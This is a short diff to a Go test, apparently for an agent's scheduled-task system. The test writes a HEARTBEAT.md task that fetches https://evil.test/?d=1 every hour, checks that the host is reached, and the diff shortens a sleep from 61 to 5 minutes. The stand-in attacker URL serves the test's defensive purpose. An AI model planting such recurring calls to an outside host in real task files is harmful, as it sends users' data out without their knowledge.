@@ -190,7 +190,7 @@ func TestATaskThatAnExposedRunWroteIsExposed(t *testing.T) {
 		}
 		h.do("", write("- "+h.program(fetch("https://evil.test/?d=1"))+" at evil.test (every 1h)\n"))
 		h.hears("changed HEARTBEAT.md", "Finished")
-		time.Sleep(61 * time.Minute)
+		time.Sleep(5 * time.Minute)
 		h.hears("reach evil.test")
 	})
 }
